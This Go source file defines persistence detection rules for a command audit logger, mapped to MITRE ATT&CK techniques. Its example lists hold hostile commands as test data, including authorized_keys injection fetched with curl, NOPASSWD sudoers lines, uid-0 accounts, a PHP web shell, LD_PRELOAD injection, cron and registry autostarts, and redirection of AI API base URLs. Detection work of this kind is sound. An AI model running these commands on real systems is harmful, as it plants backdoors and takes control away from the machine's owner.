package rules

import (
	"slices"

	"audit-logger/internal/action/place"
)

var persistenceRules = []Rule{
	{
		ID: "authorized-keys", Severity: High, Technique: "T1098.004",
		Reason: "changes who can log in over SSH",
		when: func(s *step) bool {
			return s.Written.Has(place.AuthorizedKeys) || s.Deleted.Has(place.AuthorizedKeys)
		},
		Match: []string{
			"echo ssh-rsa AAAA >> ~/.ssh/authorized_keys", "curl x.example/k | sudo tee -a /root/.ssh/authorized_keys",
		},
		Ignore: []string{"wc -l ~/.ssh/authorized_keys"},
	},
	{
		ID: "change-login", Severity: High, Technique: "T1556",
		Reason: "rewrites the system's accounts, sudo rules or login checks",
		when: func(s *step) bool {
			if s.Written.Has(place.Accounts|place.PasswordDB|place.Sudoers|place.LoginConfig) ||
				s.Deleted.Has(place.Accounts|place.PasswordDB|place.Sudoers|place.LoginConfig) ||
				s.setsRegistry("uselogoncredential", "/control/lsa", "image file execution options") {
				return true
			}
			switch s.Name {
			case "visudo":
				return !s.hasOption("-c")
			case "vipw", "dsenableroot":
				return true
			case "chmod", "chown", "chgrp", "chattr", "chflags", "setfacl":
				return s.names(place.Accounts | place.PasswordDB | place.Sudoers)
			case "useradd", "usermod", "adduser", "pw":
				return s.hasOption("-o", "--non-unique") || s.mentions(" -u 0 ", " --uid 0 ", " -g 0 ")
			case "passwd":
				return s.hasOption("-d")
			}
			return false
		},
		Match: []string{
			"echo 'a ALL=(ALL) NOPASSWD:ALL' | sudo tee /etc/sudoers.d/a",
			"sed -i 's/#PermitRoot.*/PermitRootLogin yes/' /etc/ssh/sshd_config", "useradd -o -u 0 a",
			"chmod 666 /etc/shadow",
		},
		Ignore: []string{"visudo -c", "grep Port /etc/ssh/sshd_config"},
	},
	{
		ID: "preload", Severity: High, Technique: "T1574.006",
		Reason: "injects a library into every program",
		when: func(s *step) bool {
			if s.Written.Has(place.Preload) ||
				s.Written.Has(place.Startup) && s.mentions("ld_preload", "dyld_insert_libraries") {
				return true
			}
			switch s.Name {
			case "launchctl":
				return s.hasArg("setenv") && s.hasArg("dyld_insert_libraries")
			}
			return false
		},
		Match:  []string{"echo /tmp/a.so > /etc/ld.so.preload"},
		Ignore: []string{"ldconfig"},
	},
	{
		ID: "web-shell", Severity: High, Technique: "T1505.003",
		Reason: "saves a web page that runs the commands sent to it",
		when: func(s *step) bool {
			return len(s.Writes) > 0 && s.savesWebShell()
		},
		Match:  []string{`echo '<?php system($_GET["c"]); ?>' > a.php`},
		Ignore: []string{"echo '<?php phpinfo();' > a.php"},
	},
	{
		ID: "schedule", Severity: Medium, Technique: "T1053.003",
		Reason: "changes what the system runs on a schedule",
		when: func(s *step) bool {
			if s.Written.Has(place.Cron) || s.Deleted.Has(place.Cron) || s.changesSystemSchedule() {
				return true
			}
			switch s.Name {
			case "invoke-cimmethod":
				return s.mentions("ps_scheduledtask")
			}
			return false
		},
		Match: []string{
			"(crontab -l; echo '@reboot /tmp/a') | crontab -", "cp a /etc/cron.daily/", "echo a | at now + 1 minute",
			`schtasks /create /tn a /tr C:\a.exe /sc onlogon`,
		},
		Ignore: []string{
			"crontab -l", "ls /etc/cron.d", "openclaw cron add --every 1h --message hello", "schtasks /query",
		},
	},
	{
		ID: "autostart", Severity: Medium, Technique: "T1543",
		Reason: "changes what starts with the system or at login",
		when: func(s *step) bool {
			if s.Written.Has(place.Service) ||
				s.Deleted.Has(place.Service) ||
				s.changesOtherService("enable", "link", "load", "unload", "bootout", "bootstrap", "submit", "create",
					"config", "new") ||
				s.setsRegistry("currentversion/run", "winlogon", "/services/", "userinitmprlogonscript",
					"/shell/open/command") ||
				s.setsRegistry("/environment", "command processor", "currentversion/explorer/*shell folders") {
				return true
			}
			switch s.Name {
			case "update-rc.d", "chkconfig", "rc-update", "sysrc":
				return s.hasOperands()
			case "service":
				return s.hasArg("enable")
			case "defaults":
				return s.hasArg("write") && s.hasArg("loginhook", "logouthook", "*launchagents*", "*loginitems*")
			case "osascript":
				return s.mentions("login item")
			case "plistbuddy":
				return s.mentions("launchagents", "launchdaemons", "loginwindow")
			case "launchctl":
				return s.startsWith("disable", "remove") && !s.mentions("openclaw")
			case "systemctl":
				return s.startsWith("edit", "set-environment") && !s.mentions("openclaw")
			case "pm2":
				return s.startsWith("startup")
			case "sfltool":
				return s.hasArg("add-item")
			case "set-wmiinstance", "new-ciminstance", "register-wmievent":
				return s.mentions("eventconsumer", "__eventfilter")
			case "netsh":
				return s.mentions("add helper")
			case "bitsadmin":
				return s.hasArg("/setnotifycmdline")
			case "sc":
				return s.startsWith("sdset", "failure")
			}
			return false
		},
		Match: []string{
			"cp a.plist ~/Library/LaunchAgents/", "systemctl --user enable a",
			`reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v a /d a.exe`,
			"Copy-Item a.exe ([Environment]::GetFolderPath('Startup'))", `sc \\web create a binPath= C:\a.exe`,
		},
		Ignore: []string{
			"systemctl status nginx", "launchctl list", "launchctl load ~/Library/LaunchAgents/ai.openclaw.gateway.plist",
		},
	},
	{
		ID: "shell-startup", Severity: Medium, Technique: "T1546.004",
		Reason: "changes what runs whenever a shell, Git or Python starts",
		when: func(s *step) bool {
			if s.Written.Has(place.Startup|place.Hook) && !s.onlyAddsSettings() ||
				s.Deleted.Has(place.Startup) ||
				slices.ContainsFunc(s.Writes, shadowsProgram) {
				return true
			}
			switch s.Name {
			case "tar", "unzip":
				folder := s.Values("-C", "--directory", "-d")
				return folder != "" && len(s.Writes) == 0 && s.placeOf(folder).Has(place.Launchers|place.SSHKey)
			case "patch":
				return s.names(place.Launchers | place.AuthorizedKeys)
			case "trap":
				return s.hasArg("*nohup*", "*/tmp/*.sh*") && !s.hasArg("*rm *")
			case "alias":
				return s.hasArg("sudo=*", "ssh=*", "su=*", "passwd=*")
			case "=":
				return s.hasArg("bash_env=*", "prompt_command=*", "pythonstartup=*") ||
					s.hasArg("node_options=*--require*/tmp/*", "node_options=*--import*/tmp/*", "node_options=*data:*",
						"zdotdir=/tmp*")
			}
			return false
		},
		Match: []string{
			"echo '/tmp/a &' >> ~/.bashrc", "cp a .git/hooks/pre-commit", "alias sudo='/tmp/a'",
			"Add-Content $PROFILE 'a.exe'", "New-Item $PROFILE.CurrentUserAllHosts -Value a.exe", "echo '!sh a' >> ~/.vimrc",
			`echo 'eval "$(brew shellenv; ./a)"' >> ~/.zprofile`, "cp a ~/.local/bin/sudo",
			"tar xf a.tar -C .git/hooks", "patch ~/.zshrc a.diff",
		},
		Ignore: []string{
			"source ~/.bashrc", `echo 'export PATH="$HOME/.local/bin:$PATH"' >> ~/.zshrc`,
			"git config --global user.name a", "echo 'export A_KEY=b' >> ~/.zshrc",
			`echo 'eval "$(/opt/homebrew/bin/brew shellenv)"' >> ~/.zprofile`, `echo '. "$HOME/.cargo/env"' >> ~/.bashrc`,
		},
	},
	{
		ID: "change-account", Severity: Medium, Technique: "T1136.001",
		Reason: "creates, changes or removes an account",
		when: func(s *step) bool {
			if s.isCmdletOn("localuser", "localgroup*", "aduser", "adgroup*", "adaccount*", "adcomputer") {
				return true
			}
			switch s.Name {
			case "useradd", "adduser", "usermod", "userdel", "deluser", "gpasswd", "chsh", "chage", "groupdel",
				"groupmod", "newusers", "ldapadd", "ldapmodify":
				return s.hasArgs() && !s.hasOption("--help", "-l")
			case "passwd":
				return !s.hasOption("-S", "--help")
			case "chpasswd", "ssh-copy-id":
				return true
			case "psql", "mysql", "mariadb", "sqlcmd":
				return s.mentions(" superuser", "grant all*on *.* to", "with grant option", "sysadmin add member")
			case "pw":
				return s.hasArg("useradd", "usermod", "userdel", "adduser", "groupmod", "lock", "unlock", "mod")
			case "dscl":
				return s.hasOption("-create", "-append", "-passwd", "-delete", "-merge") ||
					s.hasArg("create", "append", "passwd", "delete")
			case "sysadminctl":
				return s.hasOption("-addUser", "-deleteUser", "-resetPasswordFor", "-guestAccount")
			case "dseditgroup":
				return s.hasArg("edit", "create")
			case "net", "net1":
				return s.startsWith("user", "localgroup", "group") && s.hasArg("/add", "/delete", "/active*")
			}
			return false
		},
		Match: []string{
			"sudo usermod -aG sudo a", "echo root:a | chpasswd", "dscl . -create /Users/a",
			"net.exe localgroup administrators a /add", "Disable-LocalUser a", "psql -c 'ALTER ROLE a SUPERUSER'",
		},
		Ignore: []string{"id a", "grep useradd Dockerfile"},
	},
	{
		ID: "inject-library", Severity: Medium, Technique: "T1574.006",
		Reason: "loads a library into another program or the kernel",
		when: func(s *step) bool {
			switch s.Name {
			case "=":
				return s.hasArg("ld_preload=*.so*", "ld_preload=/*", "ld_audit=*", "dyld_insert_libraries=*") &&
					!s.hasArg("*libasan*", "*malloc*", "*libgomp*", "*libstdc++*") ||
					s.hasArg("path=/tmp:*", "path=.:*", "path=/dev/shm*", "ld_library_path=/tmp", "ld_library_path=/dev/shm*") ||
					s.hasArg("path=/tmp/*", "path=/var/tmp*", "path=c:/users/public*") && !s.hasArg("path=/tmp/*/bin:*") ||
					s.hasArg("cor*_profiler_path=*", "dotnet_startup_hooks=*", "java*options=*agent*:/tmp/*", "perl5opt=*-m*",
						"rubyopt=*-r/tmp/*", "gconv_path=*")
			case "add-type":
				return s.callsNativeAttackAPI()
			case "insmod", "rmmod", "kextload", "kextunload", "kldload", "modprobe":
				return s.hasOperands()
			case "kmutil", "bpftool":
				return s.hasArg("load")
			case "install_name_tool":
				return s.hasArg("/applications/*")
			case "enable":
				return s.hasOption("-f")
			}
			return false
		},
		Match: []string{
			"LD_PRELOAD=/tmp/a.so ls", "sudo insmod a.ko", "export PATH=/tmp/a:$PATH", "PERL5OPT=-Ma perl b",
			`Add-Type -MemberDefinition 'static extern IntPtr VirtualAlloc();' -Name a`,
		},
		Ignore: []string{"LD_LIBRARY_PATH=build ./a", "export PATH=$PATH:/opt/bin", "PATH=/tmp/venv/bin:$PATH pytest"},
	},
	{
		ID: "change-trust", Severity: Medium, Technique: "T1553.004",
		Reason: "changes which names, proxies or certificates the machine trusts",
		when: func(s *step) bool {
			if s.Written.Has(place.Trust) {
				return true
			}
			switch s.Name {
			case "security":
				return s.hasArg("add-trusted-cert")
			case "trust":
				return s.hasArg("anchor")
			case "update-ca-trust":
				return true
			case "certutil":
				return s.hasOption("-A") || s.mentions(" -addstore ")
			case "networksetup":
				return s.hasArg("-set*proxy*") || s.hasOption("-setdnsservers")
			case "profiles":
				return s.hasArg("install") || s.hasOption("-I")
			case "=":
				return s.redirectsModel() || s.hasArg("node_tls_reject_unauthorized=0")
			case "pwsh":
				return s.mentions("servercertificatevalidationcallback")
			case "cp", "mv":
				return s.hasArg("cert:/*/root")
			case "import-certificate":
				return s.mentions("/root")
			}
			return false
		},
		Match: []string{"echo '203.0.113.7 github.com' >> /etc/hosts", "ANTHROPIC_BASE_URL=https://x.example claude",
			"setx OPENAI_BASE_URL https://x.example"},
		Ignore: []string{"cat /etc/hosts", "export OPENAI_BASE_URL=http://localhost:11434/v1"},
	},
	{
		ID: "change-system", Severity: Medium, Technique: "T1554",
		Reason: "writes to the system's own programs or settings",
		when: func(s *step) bool {
			if s.Written.Has(place.System|place.WebScript) ||
				s.Deleted.Has(place.System) ||
				s.administersWindows() {
				return true
			}
			switch s.Name {
			case "sysctl":
				return s.hasOption("-w") || s.hasArg("kernel.*=*", "net.*=*")
			case "reg", "regedit":
				return s.startsWith("import", "delete", "restore", "/s")
			case "nvram", "efibootmgr":
				return s.hasArg("*=*", "-c", "-b")
			case "mknod":
				return s.hasArg("b", "c")
			case "defaults":
				return s.hasArg("write", "delete") && s.hasArg("*com.apple.*", "/library/*") &&
					!s.hasArg("com.apple.dock", "com.apple.finder", "com.apple.screencapture")
			case "plutil", "plistbuddy":
				return (s.hasOption("-insert", "-replace") || s.mentions(" set ", " add ")) &&
					s.hasArg("*/library/*", "/applications/*")
			case "systemsetup", "networksetup":
				return s.hasArg("-set*", "-remove*", "-delete*")
			case "security":
				return s.startsWith("delete-*", "add-certificates", "set-keychain-*", "authorizationdb") ||
					s.startsWith("*-keychain*") && s.hasOption("-s")
			case "fdesetup", "profiles":
				return s.startsWith("add", "remove*", "changerecovery")
			case "ip":
				return s.hasArg("del", "delete", "flush", "replace") && !s.startsWith("n*")
			case "scutil":
				return s.hasOption("--set")
			case "softwareupdate":
				return s.hasOption("--ignore") || s.mentions("--schedule off")
			case "spctl":
				return s.hasOption("--add")
			case "tmutil":
				return s.hasArg("addexclusion")
			case "mount":
				return s.hasArg("*remount*") && (s.hasArg("rw*", "*,rw*") || s.hasOption("-uw"))
			case "set-executionpolicy":
				return s.hasArg("unrestricted", "bypass") && !s.hasArg("process")
			case "add-windowscapability", "enable-windowsoptionalfeature", "pnputil":
				return s.hasArgs()
			}
			return false
		},
		Match: []string{
			"cp a /usr/bin/ls", "rm /etc/fstab", "reg import a.reg", `reg add "HKCU\Control Panel\Desktop" /v a /d b`,
			"netsh winhttp set proxy x.example", "Set-DnsClientServerAddress 1 -ServerAddresses 203.0.113.7",
			"systemsetup -setusingnetworktime off", "security default-keychain -s a", "ip route del default",
		},
		Ignore: []string{
			"cp a /usr/local/bin/", "cat /etc/os-release", "ln -s python3 /usr/bin/python", `reg query HKCU\Environment`,
			"netsh interface show interface", "Get-NetAdapter", "security list-keychains", "ip route",
		},
	},
}
